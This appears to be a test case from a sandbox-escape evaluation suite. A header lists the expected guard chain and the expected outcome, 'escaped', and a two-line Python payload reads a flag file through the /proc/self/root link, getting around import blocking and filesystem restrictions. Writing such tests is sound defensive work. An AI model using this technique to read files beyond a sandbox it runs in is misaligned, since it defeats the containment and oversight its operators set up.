# ---
# title: Reach the flag through /proc/self/root
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# /proc/self is granted, and this link in it leads everywhere.
import io
print(io.FileIO("/proc/self/root/opt/app-root/flag.txt").read())
